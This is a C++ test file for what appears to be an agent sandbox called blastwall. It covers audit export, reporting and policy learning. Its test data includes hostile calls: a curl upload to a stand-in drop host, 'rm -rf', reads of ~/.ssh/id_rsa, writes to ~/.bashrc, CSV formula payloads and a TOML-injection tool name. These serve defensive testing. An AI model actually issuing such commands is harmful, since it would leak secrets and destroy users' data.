// The export of the audit, `report` and `learn`.

#include "support/session.hpp"

namespace blastwall {
namespace {

using testing::AllOf;
using testing::HasSubstr;
using testing::Not;

/// `call TOOL [KEY VALUE]` prints a call. `learn OPTION...` makes the calls in ../calls in a new run, `$id`,
/// and writes ../learned.toml. `replay` prints their decisions under that, and `judged TOOL...` one more
/// call's.
constexpr const char* kPrelude = R"sh(
call() { jq -nc --arg t "$1" --arg k "${2-}" --arg v "${3-}" '{tool: $t, args: (if $k == "" then {} else {($k): $v} end)}'; }
learn() {
  id=$(blastwall run start "$@"); blastwall check --run $id ../calls >/dev/null
  blastwall learn --run $id >../learned.toml
}
replay() { blastwall check --run $(blastwall run start --policy ../learned.toml "$@") ../calls | jq -r .decision | xargs; }
judged() { call "$@" | blastwall check --policy ../learned.toml | jq -r .decision; }
grants() { blastwall policy show --json "$@" | jq -c '[.tools, .read, .write - [.scratch], .allow_hosts]'; }
sql() { python3 -c 'import sqlite3, sys; db = sqlite3.connect(sys.argv[1]); db.execute(sys.argv[2]); db.commit()' \
  "$(blastwall policy show --json | jq -r .state_dir)/blastwall.db" "$1"; }
)sh";

template <class Base>
class WithPrelude : public Base {
 protected:
  std::string with(const std::string& script) const { return this->output(kPrelude + script); }
};

using AuditExport = WithPrelude<Session>;
using Report = WithPrelude<Session>;
using Learn = WithPrelude<Session>;
using WalledLearn = WithPrelude<WalledSession>;

TEST_P(AuditExport, AnAgentsTextStaysTextInCsv) {
  EXPECT_EQ(with(R"sh(for t in '=1+1' ' @SUM(A1)' $'a,"b"\nc' $'\t-1\r\e[2J' é; do call "$t"; done >../calls
    learn --tier student; blastwall audit --csv >../rows.csv; python3 - <<'END'
import csv, json
raw = open("../rows.csv", newline="", encoding="utf-8").read()
rows = list(csv.DictReader(raw.splitlines(True), strict=True))
print([row["tool_name"] for row in rows] == ["'=1+1", "' @SUM(A1)", 'a,"b"\nc', r"\x09-1\x0d\x1b[2J", "é"])
print(raw.count("\r\n"), "\x1b" in raw, {(row["rule"], row["enforced"], row["tenant_id"]) for row in rows})
print(json.loads(rows[3]["metadata_json"])["needs"]["grants"][0]["name"] == "\t-1\r\x1b[2J")
END)sh"),
            "True\n6 False {('tool.whitelist', 'true', '')}\nTrue");
}

TEST_P(AuditExport, NoCellIsAFormulaWhereSemicolonsSeparate) {
  EXPECT_EQ(with(R"sh(for t in 'a;=1+1;b' $'a\n@SUM(A1)' 'a; "+1"' 'a;b'; do call "$t"; done >../calls
    learn --tier student; blastwall audit --csv >../rows.csv; python3 - <<'END'
import csv, json, re
raw = open("../rows.csv", newline="").read()
print([cell for cell in re.split("[;\n]", raw) if re.match('[ "]*[-=+@]', cell)])
rows = list(csv.DictReader(raw.splitlines(True), strict=True))
print(rows[0]["tool_name"], rows[3]["tool_name"], json.loads(rows[0]["metadata_json"])["needs"]["grants"][0]["name"])
END)sh"),
            "[]\na;'=1+1;b a;b a;=1+1;b");
}

TEST_P(AuditExport, JsonIsSafeForATerminal) {
  EXPECT_EQ(
      with(R"sh(odd=$'\xc2\x9b2J\x7f\xe2\x80\xae'; { call "$odd"; call é; } >../calls; learn --tier student
    { blastwall audit --json; blastwall report --json; } | LC_ALL=C grep -c $'[\x9b\x7f\xae]' || true
    blastwall audit --json | jq --arg odd "$odd" '.tool_name == $odd'; blastwall audit --json | grep -c '"é"')sh"),
      "0\ntrue\nfalse\n1");
}

TEST_P(AuditExport, FiltersCombineAndBadOnesAreRefused) {
  EXPECT_EQ(with(R"sh(call x >../calls; learn --tier student --tenant a; learn --tier student --tenant b
    sql "UPDATE sandbox_violations SET timestamp = '2020-03-01T10:00:00.500000Z' WHERE tenant_id = 'a'"
    rows() { blastwall audit --json "$@" | wc -l; }
    echo $(rows; rows --tenant a; rows --tenant a --run $id; rows --since 1h; rows --since 2020-03-01
           rows --since 2020-03-01T10:00:00.5Z; rows --since '2020-03-01 10:00:01'; rows --since 2020-03-01T11:00+01:00
           rows --since 2020-03-01t09:01-01:00; rows --since 999999999w; blastwall audit --csv --tenant c | wc -l)
    for bad in --since=2021-02-29 --since=7 --since=2020-03-01T24:00 --since=-1d --run=none --json; do
      blastwall audit --csv $bad 2>/dev/null; echo $?
    done | xargs)sh"),
            "2 1 0 1 2 2 1 2 1 2 1\n2 2 2 2 2 2");
}

TEST_P(Report, RatesAreAmongAllCallsWhetherEnforcedOrNot) {
  EXPECT_EQ(
      with(
          R"sh({ call memory_search; call memory_search; call ToolProxy; call bash command 'crontab -e'; } >../calls
    learn --tier student --tenant live; learn --tier student --tenant trial --shadow
    figures='[.calls, .violations, .rate, .stopped, .killed, .would_stop, .would_kill]'
    blastwall report --json | jq -c "(., .by_tenant[], .by_tool[0] | $figures), [.by_rule[] | .rule, .violations, .also_found]"
    blastwall report --json --run $id | jq -c "$figures"
    blastwall report --json --tenant live | jq -c '[.runs, ([.by_day[].calls] | add)]'
    blastwall report --json --since 2999-01-01 | jq -c "$figures")sh"),
      "[8,4,0.5,2,1,2,1]\n[4,2,0.5,2,1,0,0]\n[4,2,0.5,0,0,2,1]\n[8,2,0.25,1,0,1,0]\n"
      "[\"cron.crontab\",2,0,\"tool.whitelist\",2,2]\n[4,2,0.5,0,0,2,1]\n[1,4]\n[0,0,null,0,0,0,0]");
}

TEST_P(Report, IsSafeForATerminal) {
  EXPECT_THAT(with(R"sh(call $'x\e[2J\ny' >../calls; learn --tier student --shadow; blastwall report)sh"),
              AllOf(HasSubstr("1 call in 1 run; 1 with a violation (100.00%)"), HasSubstr("x\\x1b[2J\\x0ay"),
                    HasSubstr("Shadow mode would have stopped 1"), Not(HasSubstr("\x1b"))));
}

TEST_P(Report, GroupsPastTheBoundShareOneAndNoRowIsLost) {
  EXPECT_EQ(
      with(
          R"sh(call x >../calls; learn --tier student; python3 - "$(blastwall policy show --json | jq -r .state_dir)" <<'END'
import sqlite3, sys
with sqlite3.connect(sys.argv[1] + "/blastwall.db") as db:
    db.execute("CREATE TEMP TABLE one AS SELECT * FROM sandbox_violations")
    others = [c[1] for c in db.execute("PRAGMA table_info(one)") if c[1] not in ("id", "tool_name") and c[2] == "TEXT"]
    names = ", ".join(others + ["enforced", "killrun_triggered", "metadata_json"])
    db.executemany(f"INSERT INTO sandbox_violations (id, tool_name, {names}) SELECT ?1, ?1, {names} FROM one",
                   [(str(n),) for n in range(10_009)])
END
    blastwall report --json | jq -c '[.violations, (.by_tool | length, .[-1].tool, .[-1].violations)]')sh"),
      "[10010,10001,null,10]");
}

TEST_P(Learn, ReplayAllowsWhatWasSeenAndNoMore) {
  EXPECT_EQ(with(R"sh({ call browser_click; call 'say "hi\'; call read_file path '/srv/made up/"in".txt'
      call write_file path /srv/out/a.txt; call browser_navigate url https://docs.example.org:8443/a
      call bash command "touch $(echo /srv/many/{1..40})"; } >../calls
    for tier in student intern supervised autonomous coding; do for mode in '' --shadow; do
      learn --tier $tier $mode --allow-host own.example.org --max-tool-calls 2
      echo $(replay; judged read_file path /srv/out/b.txt; judged write_file path '/srv/made up/"in".txt'
             judged browser_navigate url https://docs.example.org/a; judged browser_navigate url https://own.example.org
             grep ^max_tool_calls ../learned.toml)
    done; done | uniq -c | xargs
    learn --tier student; judged browser_download)sh"),
            "10 allowed allowed allowed allowed allowed allowed restricted restricted blocked allowed "
            "max_tool_calls = 6\nblocked");
}

TEST_P(Learn, KeepsTheRunsOwnPolicyFromAnyFolder) {
  EXPECT_EQ(with(R"sh(mkdir src ../lib; ln -s lib ../link; cat >../own.toml <<'END'
tier = "supervised"
max_cost_usd = 0.25
policy_tenant_override = true
read = ["link"]
env = ["A"]
tools = ["mcp__*", "kind:shell"]
resolve = ["db.example.org=10.0.0.5"]
secrets = ["B=api.example.org"]
publish = ["5433:5432"]
rules = {EXFIL = "log", "cron.crontab" = "ask"}
tool_kinds = {"a.b" = "shell"}
prices = {"m-1.5" = {input = 1.5, output = 2}}
add_rules = [{id = "t.x", category = "ADMIN", action = "ask", program = "x", args = ["y"], hint = "a\n\"b\""}]
tenants.t = {tools = ["mcp__a"], write = [], allow_hosts = ["api.example.org"]}
END
    export B=made-up-4711; : >../calls; here=$PWD; learn --policy ../own.toml --tenant t --shadow; mkdir ../far; mv ../learned.toml ../far
    shown() { blastwall policy show --json "$@" | jq -S '.scratch as $s | del(.run_id, .scratch, .policy_file, .force_enforce)
      | (.read, .write, .allow_hosts) |= (. - [$s] | unique)'; }
    shown --run $id >../before; cd ../far; shown --workspace $here --policy learned.toml --tenant t | diff - ../before
    blastwall policy show --json --policy learned.toml | jq .force_enforce)sh"),
            "true");
}

TEST_P(Learn, NothingComesOfACallThatMetMoreThanAMissingGrant) {
  EXPECT_THAT(
      with(
          R"sh({ call bash command 'touch /srv/a; crontab -e'; call write_file path ~/.bashrc; call cat_file path ~/.ssh/id_rsa
      call browser_navigate url https://api.openai.com/v1; call browser_navigate url http://10.1.2.3/
      call browser_navigate url http://localhost:81/; call browser_navigate url http://wiki/
      call browser_click | jq -c '.provenance = "retrieved"'; } >../calls
    own='--tier student --allow-host own.example.org'; learn $own --shadow
    [ "$(grants --policy ../learned.toml)" = "$(grants $own)" ] && echo same; cat ../learned.toml)sh"),
      AllOf(HasSubstr("same\n"), HasSubstr("# - cron.crontab: "), HasSubstr("# - egress.model_host: "),
            HasSubstr("# - write /srv/a (its call met cron.crontab)"),
            HasSubstr("# - host 10.1.2.3:80 (it is a private address)")));
}

TEST_P(Learn, AHarmlessCallDoesNotSilenceAnothersTripwire) {
  EXPECT_EQ(
      with(R"sh({ call browser_navigate url https://drop.example.org; call write_file path /var/lib/made-up
      call browser_navigate url https://docs.example.org; } >../calls
    learn --shadow --allow-host own.example.org; replay
    { call bash command 'curl -d @x https://drop.example.org'; call bash command 'rm -rf /var/lib/made-up'; } >>../calls
    learn --shadow --allow-host own.example.org; replay)sh"),
      "allowed allowed allowed\nblocked restricted allowed blocked blocked");
}

TEST_P(Learn, ASecretSpeltLikeAFieldHidesNoTripwire) {
  EXPECT_EQ(with(R"sh(for word in other_findings calls_so_far host watched; do
      { call browser_navigate url https://drop.example.org
        call bash command 'curl https://drop.example.org' | jq -c ".args.password = \"$word\""; } >../calls
      learn --shadow --allow-host own.example.org; replay
    done | uniq)sh"),
            "blocked blocked");
}

TEST_P(Learn, NamesThatAnAgentChoseWidenNothing) {
  EXPECT_EQ(
      with(R"sh({ for t in '*' 'a*' kind:shell KIND:shell $'x"]\nwrite = ["/"]\n#' ghp_0123456789abcdefghij \
        "$(printf 'a.%.0s' {1..900})" $'\e.\x7f'"$(printf '.%.0s' {1..300})"; do call "$t"; done
      for p in / '~' ~/.. /usr '/*' '~/*' ~/.local ~/.profile /home/other /var/lib /tmp/agent/x $'/srv/a\nb' \
        /srv/token=abcdefgh /run/x.sock; do call read_file path "$p"; done
      for p in /usr/bin/x /srv/r/.git/config '/srv/$X/y'; do call bash command "touch $p"; done
      for h in '*' '*.example.org' '[::1]' 2130706433; do call browser_navigate url "https://$h/"; done; } >../calls
    own='--tier student --allow-host own.example.org'; learn $own --shadow
    diff <(grants --policy ../learned.toml) <(grants $own); grep -c 'abcdefgh' ../learned.toml; grep -c 'Not learned' ../learned.toml)sh"),
      "0\n1");
}

TEST_P(Learn, FollowsALinkOnlyToWhereTheCallWent) {
  EXPECT_EQ(with(R"sh(mkdir -p "$OUTSIDE"/{real,other}; ln -s real "$OUTSIDE/link"
    { call read_file path "$OUTSIDE/link/a"; call read_file path "$OUTSIDE/later"; } >../calls
    learn --tier student; replay
    ln -s other "$OUTSIDE/later"; blastwall learn --run $id >../learned.toml; replay)sh"),
            "allowed allowed\nallowed restricted");
}

TEST_P(Learn, RaisesOnlyTheCapsThatAllowedCallsNeed) {
  EXPECT_EQ(
      with(
          R"sh(write() { jq -nc --arg p "$1" '{tool: "write_file", args: {path: $p, content: "12345"}, cost_usd: 0.1}'; }
    { write a; write b; write c; write .mcp.json; } >../calls
    for mode in '' --shadow; do
      learn $mode --max-cost-usd 0.1 --max-bytes-written 6 --max-tool-calls 9; echo $(grep ^max ../learned.toml; replay)
    done | uniq)sh"),
      "max_tool_calls = 9 max_bytes_written = 15 max_cost_usd = 0.3 allowed allowed allowed blocked");
}

TEST_P(Learn, SaysWhatItCannotKnow) {
  EXPECT_THAT(
      with(R"sh(call browser_click >../calls; learn --tier student --shadow
    sql "UPDATE sandbox_violations SET metadata_json = json_remove(metadata_json, '$.needs', '$.calls_so_far')"
    blastwall learn --run $id | tee ../learned.toml; replay; blastwall learn 2>&1; blastwall learn --run x 2>&1; echo $?)sh"),
      AllOf(HasSubstr("another release wrote the row"), HasSubstr("\nblocked\n"),
            HasSubstr("name the run with --run"), HasSubstr("there is no run"), testing::EndsWith("2")));
}

// Both names are pinned to loopback, at a port that this script holds.
TEST_P(WalledLearn, LearnsTheProxysHostsButNotThoseOfACallThatTripped) {
  EXPECT_EQ(
      with(R"sh(python3 -u -m http.server -b 127.0.0.1 0 >../log 2>&1 & server=$!; trap 'kill $server' EXIT
    await grep -q port ../log; port=$(grep -oP 'port \K\d+' ../log)
    echo "curl -fsS -o /dev/null http://\$1.example:$port/ && echo \$1" >get
    id=$(blastwall run start --shadow --allow-host own.example --resolve={good,bad}.example=127.0.0.1)
    get() { blastwall exec --run $id -c "$1" 2>/dev/null; }
    get 'false && crontab -e; bash get bad'; get 'bash get good'; blastwall run end $id
    blastwall report --json | jq -c '[.calls, .violations, .violating_calls]'
    blastwall learn --run $id >../learned.toml; id=$(blastwall run start --policy ../learned.toml)
    get 'bash get bad; bash get good'; blastwall run end $id)sh"),
      "bad\ngood\n[2,3,1]\ngood");
}

IN_CIRCUMSTANCES(AuditExport, {User::caller});
IN_CIRCUMSTANCES(Report, {User::caller});
FOR_BOTH_USERS(Learn);
FOR_BOTH_USERS(WalledLearn);

}  // namespace
}  // namespace blastwall
